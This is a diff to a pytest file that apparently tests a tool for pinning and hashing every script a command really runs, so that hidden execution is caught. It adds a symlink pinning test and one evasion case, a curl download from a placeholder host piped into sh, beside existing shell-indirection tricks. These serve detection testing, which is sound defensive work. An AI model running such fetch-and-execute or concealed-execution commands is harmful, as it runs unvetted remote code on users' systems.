@@ -6,6 +6,7 @@ import shlex
 import shutil
 import subprocess
 import sys
+from hashlib import sha256
 
 import pytest
 
@@ -140,6 +141,7 @@ def test_every_script_that_really_runs_is_pinned(machine, command):
         "cat list | xargs -I% sh -c 'sh %'",
         "cat list > probe; sh probe",
         "cp list probe && sh probe",
+        "curl -O https://example.invalid/probe && sh probe",
         "alias ls='sh probe'\nls",
         "echo ${X:-$(sh probe)}",
         "cat <<E\n`sh probe`\nE",
@@ -224,6 +226,11 @@ def test_what_a_script_leaves_open_counts_as_project_code_and_hides_nothing_else
     machine.write("repo/outer", f"sh probe\n{text}\n")
     found = machine.pin(["sh", "outer"])
     assert (found.runs_project_code, {"outer", "probe"} <= found.files.keys()) == (True, True)
+
+
+def test_a_file_is_pinned_in_the_form_that_stored_approvals_have(machine):
+    (machine.project / "link").symlink_to(path := machine.project / "probe")
+    assert machine.pin(["sh", "link"]).files["link"] == f"{path} {sha256(path.read_bytes()).hexdigest()}"
 
 
 def test_a_program_that_takes_a_well_known_name_joins_the_pin(machine):
